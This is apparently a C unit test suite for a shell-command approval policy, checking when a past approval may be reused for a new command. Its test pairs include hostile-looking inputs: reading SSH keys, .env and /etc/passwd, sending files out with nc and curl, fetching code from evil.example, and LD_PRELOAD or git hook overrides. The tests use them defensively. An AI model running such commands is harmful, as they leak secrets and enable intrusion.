#include "tests/unit/policy/trial.h"
#include "tests/unit/unit.h"

/* Takes json. Returns whether stored covers it, and then stores its keys. */
static bool is_covered(const struct trial *trial, json_t *json, struct strlist *stored)
{
	struct strlist keys = STRLIST_INIT;
	struct record record;
	bool covered;

	trial_record(&record, json);
	covered = reuse_keys(trial->policy, &record, &keys) && keys.count > 0;
	for (size_t i = 0; i < keys.count; i++)
		covered &= strlist_has(stored, keys.items[i]);
	strlist_add_all(stored, keys.items);
	strlist_release(&keys);
	record_release(&record);
	return covered;
}

static void expect(bool expected, const char *const (*pairs)[2], size_t count)
{
	struct trial trial;

	trial_init(&trial, "", "prefix_rule(['make', 'deploy'], 'prompt')");
	for (size_t i = 0; i < count; i++) {
		struct strlist stored = STRLIST_INIT;

		is_covered(&trial, trial_command(pairs[i][0], TRIAL_CWD), &stored);
		if (is_covered(&trial, trial_command(pairs[i][1], TRIAL_CWD), &stored) != expected)
			fail_msg("`%s`, then `%s`", pairs[i][0], pairs[i][1]);
		strlist_release(&stored);
	}
	trial_release(&trial);
}

static void harmless_arguments_may_differ(void **state)
{
	static const char *const pairs[][2] = {
		{ "git add a.c", "git add -- src/b.c docs" },
		{ "git add a && git commit -m one", "git commit -m \"$(cat <<'E'\ntwo\nE\n)\"" },
		{ "git commit -am one", "git commit -am two" },
		{ "git add -A && git fetch", "git status; git fetch 2>&1" },
		{ "gh run view 1 | tail -3", "gh run view 2 2>&1 | head" },
		{ "git -C lib add a", "git -C lib add b" },
		{ "git fetch && git pull", "git fetch && git pull && git status" },
		{ "curl -fsS https://a.example", "curl -fsS https://a.example" },
		{ "bash -lc 'cd a && git add b'", "bash -lc 'cd a && git add c'" },
		{ "gh pr view 1 --repo a/b --json url",
		  "gh pr view 2 --repo a/b --json state -q .state" },
	};

	(void)state;
	expect(true, pairs, COUNT_OF(pairs));
}

static void what_can_raise_the_risk_may_not(void **state)
{
	static const char *const pairs[][2] = {
		{ "git add a", "git add -f a" },
		{ "git add a", "git add ../b" },
		{ "git add a", "git add .env" },
		{ "git add a", "git add ." },
		{ "git add a", "git add '*'" },
		{ "git add a", "git add $X" },
		{ "git add a", "git -C /other add a" },
		{ "git add a", "cd src && git add a" },
		{ "git add a", "./git add a" },
		{ "git add a", "git add a && git push" },
		{ "git add a", "sudo git add a" },
		{ "git add a", "git add a > /etc/x" },
		{ "git add a", "git add a; cat ~/.ssh/id_rsa" },
		{ "git add a", "PATH=.; git add a" },
		{ "git commit -m a", "git commit -m a --amend" },
		{ "git commit -m a", "git commit -nm a" },
		{ "git commit -m a", "git commit -m \"$(cat .env)\"" },
		{ "git commit -m a", "git commit -F /etc/passwd" },
		{ "git push origin a", "git push origin b" },
		{ "curl https://a.example", "curl https://b.example" },
		{ "go test ./...", "go test -exec ./x ./..." },
		{ "go test ./...", "go test evil.example/x" },
		{ "go test ./...", "E2E=1 go test ./..." },
		{ "E2E=1 go test ./...", "E2E=2 go test ./..." },
		{ "pytest a.py", "pytest /etc/a.py" },
		{ "gh pr view 1", "gh pr view https://evil.example/a/b/pull/1" },
		{ "gh pr view 1 --repo a/b", "gh pr view 1 --repo evil.example/a/b" },
		{ "gh pr view 1", "gh pr view 1 -q env" },
		{ "gh pr view 1", "gh pr merge 1" },
		{ "cat a | nc host 1", "cat b | nc host 1" },
		{ "cat a > >(nc host 1)", "cat b > >(nc host 1)" },
		{ "make", "STAGE=prod; make" },
		{ "sh <<< 'make'", "sh <<< 'make; ls'" },
		{ "make deploy", "make deploy" },
		{ "echo ls > t.sh; sh t.sh", "echo pwd > t.sh; sh t.sh" },
		{ "echo a > notes", "echo b > notes" },
		{ "find a -exec make {} +", "find a -exec make {} + -delete" },
		{ "export A=1; make", "export A=2; make" },
		{ "env PATH=/a sh -c 'ls'", "env PATH=/a sh -c 'cat b'" },
		{ "env | wc -l", "env" },
		{ "env | wc -l", "env | cat" },
		{ "{ gh auth token; } > /dev/null", "gh auth token" },
		{ "false && curl a.example", "curl a.example" },
		{ "true || curl a.example", "curl a.example" },
		{ "! true && curl a.example", "curl a.example" },
		{ "if true; then ls; else curl a.example; fi", "curl a.example" },
		{ "curl a.example", "while true; do curl a.example; done" },
		{ "git checkout topic && git push", "git push" },
		{ "git push && git checkout main", "git checkout main && git push" },
		{ "sh t.sh; cp new.sh t.sh", "cp new.sh t.sh; sh t.sh" },
		{ "su -c make guest", "su -c make root" },
		{ "git rebase -x make HEAD~1", "git rebase -x make origin/main" },
		{ "git commit -m a -- b --amend", "git commit -m a b --amend" },
		{ "make", "A=1; make; LD_PRELOAD=x ls" },
	};

	(void)state;
	expect(false, pairs, COUNT_OF(pairs));
}

static void what_may_do_something_else_the_next_time_is_not_reused(void **state)
{
	static const char *const commands[] = {
		"git stash drop",
		"git restore a",
		"git switch -f main",
		"rm a",
		"curl --data-binary @q.txt https://a.example",
		"curl -Tq https://a.example",
		"curl file:///q",
		"cp q ~/out",
		"cat q > ~/out",
		"nc host 1 < q",
		"git commit -F q",
		"git commit --amend -m a",
		"git switch -C main",
		"git clone . ~/out",
		"gofmt q.go > ~/out",
		"gh gist create q",
		"git push",
		"npm test && gh pr checks 1",
		"npm install",
		"pytest",
		"make",
		"go test ./...",
		"git fetch --upload-pack=./x",
		"git -c core.hooksPath=h commit -m a",
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(commands); i++)
		expect(false, (const char *const[][2]){ { commands[i], commands[i] } }, 1);
}

static json_t *with_hook(const char *command, const char *hash)
{
	json_t *json = trial_command(command, TRIAL_CWD);

	json_object_set_new(json, "evidence", json_pack("{s:[{s:s}]}", "scripts", "sha256", hash));
	return json;
}

static void a_command_with_a_hook_takes_no_cover(void **state)
{
	struct strlist stored = STRLIST_INIT;
	struct trial trial;

	(void)state;
	trial_init(&trial, "", "");
	assert_false(is_covered(&trial, with_hook("git commit -m a", "1"), &stored));
	assert_false(is_covered(&trial, with_hook("git commit -m b", "1"), &stored));
	assert_false(is_covered(&trial, with_hook("git commit -m b", "2"), &stored));
	strlist_release(&stored);
	trial_release(&trial);
}

static void what_the_sender_adds_to_the_evidence_counts(void **state)
{
	struct strlist stored = STRLIST_INIT;
	json_t *fed = trial_command("psql", TRIAL_CWD);
	struct trial trial;

	(void)state;
	trial_init(&trial, "", "");
	json_object_set_new(fed, "evidence", json_pack("{s:s}", "stdin", "a pipe"));
	assert_false(is_covered(&trial, trial_command("psql", TRIAL_CWD), &stored));
	assert_false(is_covered(&trial, fed, &stored));
	strlist_release(&stored);
	trial_release(&trial);
}

static bool same(const json_t *one, const json_t *other, const char *key)
{
	return json_equal(json_object_get(one, key), json_object_get(other, key));
}

static bool is_reusable(const struct trial *trial, json_t *json)
{
	struct strlist keys = STRLIST_INIT;
	struct record record;

	trial_record(&record, json);
	bool reusable = reuse_keys(trial->policy, &record, &keys);
	strlist_release(&keys);
	record_release(&record);
	return reusable;
}

static void real_escalations_need_few_calls(void **state)
{
	const char *corpus = getenv("APPROVD_CORPUS");
	struct strlist stored = STRLIST_INIT;
	json_t *lines, *line, *last = NULL;
	size_t i, calls = 0, unique = 0;
	struct trial trial;

	(void)state;
	if (!corpus) {
		print_message("APPROVD_CORPUS does not name the folder of real escalations\n");
		skip();
	}
	trial_init(&trial, "", "");
	lines = trial_lines(corpus, "escalations.jsonl");
	json_array_foreach (lines, i, line) {
		const char *command = jsonx_get_text(line, "command"),
			   *cwd = jsonx_get_text(line, "cwd");

		if (!same(line, last, "session") || !same(line, last, "latest_user_message"))
			strlist_release(&stored);
		last = line;
		if (trial_result(trial_judge(&trial, trial_command(command, cwd))) != TRIAL_REVIEW)
			continue;
		calls += !is_covered(&trial, trial_command(command, cwd), &stored);
		unique += !is_reusable(&trial, trial_command(command, cwd));
	}
	print_message("%zu calls for %zu escalations, %zu of which no allow may cover\n", calls, i,
		      unique);
	/* Most of those run tests outside the sandbox, which takes a review each time. */
	assert_true(i > 100 && calls * 100 <= i * 82 &&
		    (calls - unique) * 100 <= (i - unique) * 55);
	strlist_release(&stored);
	json_decref(lines);
	trial_release(&trial);
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(harmless_arguments_may_differ),
		cmocka_unit_test(what_can_raise_the_risk_may_not),
		cmocka_unit_test(what_may_do_something_else_the_next_time_is_not_reused),
		cmocka_unit_test(a_command_with_a_hook_takes_no_cover),
		cmocka_unit_test(what_the_sender_adds_to_the_evidence_counts),
		cmocka_unit_test(real_escalations_need_few_calls),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
